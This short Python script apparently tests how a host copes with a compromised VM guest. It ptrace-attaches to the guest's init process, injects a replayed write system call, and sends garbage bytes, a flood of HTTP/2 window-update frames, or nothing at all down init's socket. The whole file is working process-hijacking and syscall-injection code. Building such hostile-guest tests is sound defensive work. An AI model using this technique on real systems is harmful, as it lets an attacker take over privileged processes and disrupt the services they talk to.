"""Takes hold of guest-init, as an app with all capabilities can, and misbehaves in its name."""

import ctypes
import os
import sys
import time
from pathlib import Path

POKE, GET_REGISTERS, SET_REGISTERS, ATTACH, TO_SYSTEM_CALL = 5, 12, 13, 16, 24
RAX, RDX, RSI, RDI, ORIGINAL_RAX, RIP, RSP = 10, 12, 13, 14, 15, 16, 19
ALL_CHILDREN, WRITE = 0x40000000, 1
WINDOW_UPDATE = bytes([0, 0, 4, 8, 0, 0, 0, 0, 0, 0, 0, 0, 1])
PAYLOADS = {"garbage": b"\xff" * 64, "flood": WINDOW_UPDATE * 104, "stall": b""}

ptrace = ctypes.CDLL(None).ptrace
ptrace.argtypes = [ctypes.c_long, ctypes.c_long, ctypes.c_ulong, ctypes.c_ulong]
payload = PAYLOADS[sys.argv[1]]

# By then it waits in a system call, whose instruction can be used again.
time.sleep(2)
sockets = [int(it.name) for it in Path("/proc/1/fd").iterdir() if "socket" in os.readlink(it)]
assert ptrace(ATTACH, 1, 0, 0) == 0
os.waitpid(1, ALL_CHILDREN)
registers = (ctypes.c_ulong * 27)()
ptrace(GET_REGISTERS, 1, 0, ctypes.addressof(registers))
buffer = registers[RSP] - 2048
for at in range(0, len(payload), 8):
    ptrace(POKE, 1, buffer + at, int.from_bytes(payload[at : at + 8], "little"))
registers[RAX], registers[RDI] = WRITE, max(sockets)
registers[RSI], registers[RDX] = buffer, len(payload)

while payload:
    # Back and into the call, and out of it. Its number counts only once it has been entered.
    for step, number in [(-2, -1), (2, WRITE)]:
        registers[RIP] += step
        registers[ORIGINAL_RAX] = number
        ptrace(SET_REGISTERS, 1, 0, ctypes.addressof(registers))
        ptrace(TO_SYSTEM_CALL, 1, 0, 0)
        os.waitpid(1, ALL_CHILDREN)
time.sleep(999)
